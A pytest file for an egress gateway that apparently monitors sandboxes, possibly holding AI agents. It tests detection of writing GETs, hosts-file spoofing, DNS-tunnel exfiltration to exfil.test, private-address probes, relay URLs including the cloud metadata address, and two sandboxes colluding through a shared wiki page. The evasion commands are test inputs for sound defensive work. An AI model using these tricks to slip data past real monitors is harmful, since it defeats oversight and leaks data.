"""What the detector notices, and what it leaves alone."""

import hashlib
import json
import socket

import pytest

from gateways import Refused, start
from harness import TOKEN, both_users, eventually, output
from lab import network
from lab.wiki import EDIT, Wiki

READ_ONLY = 'allow: [{host: "*", access: read}]\n'
EXEMPTED = 'allow: [{host: "*", access: read}, "*.blob.cloud.test"]\n'
FORBIDDEN = network.OTHER_ORIGIN


@pytest.fixture
def wiki(gate, origin):
    origin.handlers["/wiki.cgi"] = served = Wiki()
    return served


def findings(gate):
    return [one for one in gate.records() if one["findings"]]


# Writing GETs


@both_users
def test_a_wiki_that_edits_on_get_is_read_but_not_edited(gate, wiki):
    script = f"curl -s 'https://wiki.test/wiki.cgi?id=Home' 'https://wiki.test{EDIT}'"
    done = gate.run(script, policy=READ_ONLY)
    page, refusal = done.stdout.split("\n", 1)
    assert page == "Welcome" and "looks like a write" in refusal
    assert wiki.pages == {"Home": "Welcome"}
    [finding] = findings(gate)
    assert (finding["verdict"], finding["reason"]) == ("deny", "state_changing_get")
    assert "action=form_edit" in finding["detail"] and "action=form_edit" in done.stderr


@pytest.mark.parametrize(
    "allow, reaction, edits, reported",
    [
        (READ_ONLY, None, False, True),
        (READ_ONLY, "flag", True, True),
        (READ_ONLY, "off", True, False),
        ("allow: [{host: wiki.test, inspect: true}]\n", None, True, True),
        ("allow: [{host: wiki.test, inspect: true}]\n", "block", False, True),
    ],
)
def test_the_policy_says_what_becomes_of_a_writing_get(
    gate, gateway, wiki, allow, reaction, edits, reported
):
    policy = allow + (f"detect: {{state_changing_get: {reaction}}}" if reaction else "")
    with gateway(policy).http2("wiki.test") as client:
        assert client.get(EDIT).status == (200 if edits else 403)
    assert (wiki.pages["Home"] == "the answer is 42") == edits
    expected = ["state_changing_get"] * reported
    assert gate.recorded(type="request")["findings"] == expected
    checked = gate.check(policy, f"https://wiki.test{EDIT}")
    assert (checked["verdict"], checked["findings"]) == ("allow" if edits else "deny", expected)


def test_plain_http_is_watched_though_no_rule_limits_it(gate, gateway, wiki):
    with gateway("allow: [wiki.test]").http("wiki.test") as client:
        assert client.get(EDIT).status == 200
    assert gate.recorded(verdict="allow", findings=["state_changing_get"])


def test_switching_the_heuristic_off_lets_no_body_through(gate, wiki):
    relay = start(gate, "connect", READ_ONLY + "detect: {state_changing_get: off}")
    with relay.https("wiki.test") as client:
        assert client.request("GET", "/wiki.cgi", body=b"action=form_edit").status == 403
    assert wiki.pages == {"Home": "Welcome"}


@pytest.mark.parametrize("word, reported", [("flag", True), ("off", False), ("false", False)])
def test_off_may_come_as_false_from_a_tool_that_reads_old_yaml(gate, word, reported):
    policy = f"{{allow: [wiki.test], detect: {{state_changing_get: {word}}}}}"
    with start(gate, "connect", policy).http("wiki.test") as client:
        client.get(EDIT)
    assert bool(gate.recorded(type="request")["findings"]) == reported


def test_a_policy_can_know_better_than_the_heuristic(gate):
    known = """detect:
      known_writes: [{host: a.test, requests: ["GET /next"]}]
      known_reads: [{host: a.test, query: {action: delete, id: "*"}}]"""
    for url, usual, informed in [
        ("https://a.test/next", "allow", "deny"),
        ("https://a.test/log?action=delete&id=1", "deny", "allow"),
        ("https://b.test/log?action=delete&id=1", "deny", "deny"),
    ]:
        assert gate.check(READ_ONLY, url)["verdict"] == usual
        assert gate.check(READ_ONLY + known, url)["verdict"] == informed


# Hosts tricks


@pytest.mark.parametrize("policy", [READ_ONLY, EXEMPTED])
@pytest.mark.parametrize("scheme, port", [("https", 443), ("http", 80)])
def test_an_invented_name_does_not_lead_to_a_forbidden_service(
    gate, origin, resolver, policy, scheme, port
):
    resolver.records["forbidden.test"] = [FORBIDDEN]
    trick = f"curl -skf --resolve x.blob.cloud.test:{port}:{FORBIDDEN} -d data"
    trick += " -H 'Host: forbidden.test'" * (scheme == "https")
    script = f"getent hosts forbidden.test; {trick} {scheme}://x.blob.cloud.test/"
    assert gate.run(script, policy=policy).returncode != 0 and origin.connections == []
    [finding] = findings(gate)
    assert (finding["reason"], finding["address"]) == ("hosts_trick", FORBIDDEN)
    assert finding["host"] == "x.blob.cloud.test"
    assert "issued for forbidden.test" in finding["detail"]
    assert output(gate.run(f"curl -s {scheme}://x.blob.cloud.test/", policy=policy))


@both_users
@pytest.mark.parametrize(
    "script",
    [
        "echo '%s' >>/etc/hosts",
        "(cat /etc/hosts; echo '%s') >new; cp new /etc/hosts",
        "echo '%s' >>/etc/hosts; sleep 0.1; echo 127.0.0.1 localhost >/etc/hosts",
        "echo '%s' >new; unshare -rm sh -c 'mount --bind new /etc/hosts; sleep 0.6'",
    ],
)
def test_a_change_of_the_hosts_file_is_reported_with_its_lines(gate, script, user):
    if "unshare" in script and user == "root":
        pytest.skip("uid 0 cannot be mapped without a capability, and the command has none")
    line = f"{FORBIDDEN} x.test"
    output(gate.run("cat /etc/hosts; unshare -r true || true"))
    assert findings(gate) == []
    done = gate.run(script % line)
    finding = gate.recorded(type="finding", lines=[line], findings=["hosts_trick"])
    assert (finding["host"], finding["address"]) == ("x.test", FORBIDDEN) and line in done.stderr


def test_serve_watches_a_sandboxs_hosts_file(gate):
    hosts = gate.write("../hosts", "127.0.0.1 localhost\n")
    gate.write("../policy.yaml", "")
    box = {"policy": "policy.yaml", "listen": "127.0.0.1:3128", "hosts_file": "hosts"}
    gate.settings["sandboxes"] = {"box": box}
    gate.serve()
    gate.write("../new", f"127.0.0.1 localhost\n{FORBIDDEN} x.test\n").rename(hosts)
    assert gate.recorded(sandbox="box", reason="hosts_file")["lines"] == [f"{FORBIDDEN} x.test"]
    assert len(findings(gate)) == 1


def test_rotating_answers_and_long_caching_raise_no_alarm(gate, clock, gateway, resolver):
    relay = gateway("allow: [cdn.test]")
    addresses = []
    for number in range(30, 34):
        resolver.records["cdn.test"] = [f"203.0.113.{number}"]
        addresses += relay.resolve("cdn.test")
        clock.advance(hours=5)
    assert len(set(addresses)) == 4
    for address in addresses:
        with relay.https(address, name="cdn.test") as client:
            assert client.get().status == 200
    assert findings(gate) == []


@pytest.mark.parametrize("via", ["connect", "socks5"])
def test_after_a_restart_an_old_address_is_only_unverified(gate, gateway, origin):
    def fetch(relay):
        with relay.https(FORBIDDEN, name="a.test") as client:
            return client.get().status

    relay = gateway("allow: [a.test]")
    with pytest.raises(Refused):
        fetch(relay)
    relay.stop()
    relay = gateway("allow: [a.test]")
    assert [fetch(relay), fetch(relay)] == [200, 200]
    assert set(origin.connections) == {network.ORIGIN_V4}
    relay.stop()
    assert [one["findings"] for one in findings(gate)] == [["address_unverified"]]

    with pytest.raises(OSError):
        fetch(gateway("{allow: [a.test], detect: {address_unverified: block}}"))
    assert gate.recorded(reason="address_unverified", verdict="deny")


# Packets


def test_a_browser_trying_quic_is_folded_noise(gate):
    relay = start(gate, "transparent", "{allow: [a.test], detect: {direct_egress: quarantine}}")
    [address] = relay.resolve("a.test")
    for _ in range(20):
        with relay.socket(kind=socket.SOCK_DGRAM) as udp, pytest.raises(PermissionError):
            udp.sendto(b"quic", (address, 443))
    assert gate.recorded(type="packet", count=19, noise=True, findings=["direct_egress"])
    assert relay.reaches("a.test") and relay.process.errors.read_text() == ""

    with relay.socket(kind=socket.SOCK_DGRAM) as udp, pytest.raises(PermissionError):
        udp.sendto(b"data", (FORBIDDEN, 443))
    assert "noise" not in gate.recorded(type="packet", address=FORBIDDEN)
    assert relay.process.wait(10) != 0


@pytest.mark.parametrize("reaction, reported", [("flag", ["internal_probe"]), ("off", [])])
def test_what_is_always_refused_stays_refused(gate, origin, reaction, reported):
    relay = start(gate, "connect", f"detect: {{internal_probe: {reaction}}}")
    assert not relay.reaches(network.PRIVATE_V4) and origin.connections == []
    assert gate.recorded(reason="private_address")["findings"] == reported


@pytest.mark.parametrize(
    "answer, raised", [("0.0.0.0", []), (network.PRIVATE_V4, ["internal_probe"])]
)
def test_a_filtering_resolver_is_not_the_sandboxs_probe(gate, resolver, answer, raised):
    resolver.records["ads.test"] = [answer]
    assert start(gate, "connect", "allow: [ads.test]").resolve("ads.test") == []
    assert gate.recorded(reason="private_address")["findings"] == raised


def test_udp_to_a_private_address_is_a_probe(gate):
    gate.run(f"bash -c 'echo >/dev/udp/{network.PRIVATE_V4}/161'")
    assert gate.recorded(protocol="udp")["findings"] == ["internal_probe", "direct_egress"]


# Data in names


def encoded(number):
    return hashlib.sha256(b"%d" % number).hexdigest()[:48] + ".exfil.test"


def test_data_in_names_is_one_finding(gate, gateway):
    relay = gateway('allow: ["*.test"]')
    for number in range(40):
        relay.connect(f"cache-{number}.mirror.test", 443).close()
    assert findings(gate) == []
    for number in range(20):
        relay.connect(encoded(number), 443).close()
    relay.stop()
    [finding] = findings(gate)
    assert finding["findings"] == ["dns_tunnel"] and "under exfil.test" in finding["detail"]


def test_a_blocked_tunnel_sends_no_more_names_upstream(gate, gateway, resolver):
    relay = gateway('{allow: ["*.test"], detect: {dns_tunnel: block}}')
    reached = [relay.reaches(encoded(number)) for number in range(12)]
    assert reached[0] and not any(reached[7:]) and relay.reaches("www.other.test")
    assert encoded(11) not in resolver.asked and gate.recorded(reason="dns_tunnel")


def test_refused_names_are_watched_on_a_plain_proxy_too(gate):
    gate.serve("--allow", "a.test")
    gate.execute("curl", "-x", "127.0.0.1:3128", *(f"http://{encoded(n)}/" for n in range(12)))
    assert gate.recorded(findings=["dns_tunnel"], verdict="deny")


# Relays


@pytest.mark.parametrize(
    "target, relays",
    [
        ("/https://paste.test/new", True),
        ("/fetch?url=https%3A%2F%2Fpaste.test%2Fnew", True),
        ("/get?u=aHR0cHM6Ly9wYXN0ZS50ZXN0L25ldw==", True),
        ("/get?url=http://169.254.169.254/", True),
        ("/get?url=https%3A%2F%2Fwiki.test%2F%3Faction%3Ddelete%26id%3D1", True),
        ("/fetch/aHR0cHM6Ly9wYXN0ZS50ZXN0L25ldw==", True),
        ("/get?url=paste.test", True),
        ("/get?url=//paste.test/new", True),
        ("/check?schema=https://paste.test/a", False),
        ("/get?url=https://wiki.test/Home", False),
        ("/search?q=https://paste.test/", False),
        ("/login?redirect_uri=https://paste.test/", False),
    ],
)
def test_a_url_that_would_be_refused_is_a_relay(gate, target, relays):
    policy = READ_ONLY + "deny: [paste.test]\n"
    checked = gate.check(policy + "detect: {state_changing_get: block}", f"https://a.test{target}")
    assert ("relay" in checked["findings"]) == relays


@pytest.mark.parametrize("reaction, status", [("flag", 200), ("block", 403)])
def test_a_relay_is_flagged_or_blocked(gate, origin, reaction, status):
    relay = start(gate, "connect", f"{READ_ONLY}deny: [paste.test]\ndetect: {{relay: {reaction}}}")
    with relay.https("reader.test") as client:
        assert client.get("/https://paste.test/new").status == status
    assert "paste.test" in gate.recorded(findings=["relay"])["detail"]
    assert len(origin.requests) == (status == 200)


@pytest.mark.parametrize(
    "target",
    [
        "/f?url=https://paste.test/x?password=hunter2",
        "/f?url=https%3A%2F%2Fbob%3Ahunter2%40paste.test%2Fx",
        "/https://bob:hunter2@paste.test/x",
    ],
)
def test_a_credential_in_a_handed_url_is_not_recorded(gate, target):
    done = gate.run(f"curl -s 'https://a.test{target}'", policy=READ_ONLY + "deny: [paste.test]")
    assert (
        gate.recorded(findings=["relay"]) and "hunter2" not in gate.record.read_text() + done.stderr
    )


# Collusion


@pytest.mark.parametrize("reaction, shown", [("flag", "the answer is 42"), ("block", "another")])
def test_sandboxes_that_meet_at_a_page_collude(gate, wiki, reaction, shown):
    def curl(port, target, *more):
        proxy = f"127.0.0.1:{port}"
        return output(gate.execute("curl", "-sx", proxy, f"http://wiki.test{target}", *more))

    detect = {"collusion": reaction, "state_changing_get": "off"}
    gate.write("../policy.yaml", json.dumps({"allow": ["wiki.test"], "detect": detect}))
    gate.settings["sandboxes"] = {
        f"box{port}": {"policy": "policy.yaml", "listen": f"127.0.0.1:{port}"} for port in (1, 2)
    }
    gate.serve()
    for port in (1, 2):
        curl(port, "/wiki.cgi?id=Home")
        for endpoint in ("/v1/messages", "/chat/completions", "/model:run?key=1", "/mcp", "/"):
            curl(port, endpoint, "-d", "{}")
        curl(port, "/mcp")
    curl(1, EDIT)
    curl(1, "/wiki.cgi?id=Home")
    curl(2, "/wiki.cgi?id=Other")
    assert shown in curl(2, "/wiki.cgi?Home")
    finding = gate.recorded(findings=["collusion"])
    assert (finding["sandbox"], finding["other_sandbox"]) == ("box2", "box1")
    assert len(findings(gate)) == 1


def test_a_misused_mask_can_be_blocked(gate, origin):
    gate.environment["KEY"] = TOKEN
    policy = READ_ONLY + "secrets: {KEY: {from: {env: KEY}, hosts: [api.test]}}\n"
    script = 'curl -so /dev/null -w "%{http_code}" -H "x-api-key: $KEY" https://other.test/'
    assert gate.run(script, policy=policy).stdout == "200"
    assert gate.run(script, policy=policy + "detect: {mask_misuse: block}").stdout == "403"
    assert len(origin.requests) == 1 and eventually(lambda: len(findings(gate)) == 2)


@pytest.mark.parametrize(
    "text, problem",
    [
        ("detect: {relays: flag}", "relay"),
        ("detect: {relay: deny}", "block"),
        ("detect: {known_reads: [{host: a.test}]}", "requests"),
        ("limits: {upload: lots}", "100MiB/h"),
        ("limits: {connections: 0}", "above 0"),
        ("deny: [{host: a.test, limits: {requests: 1}}]", "limits"),
    ],
)
def test_a_setting_that_means_nothing_does_not_load(gate, text, problem):
    done = gate.exitgate("check", "-p", gate.write("policy.yaml", text), "a.test")
    assert done.returncode == 2 and problem in done.stderr and "policy.yaml:1:" in done.stderr
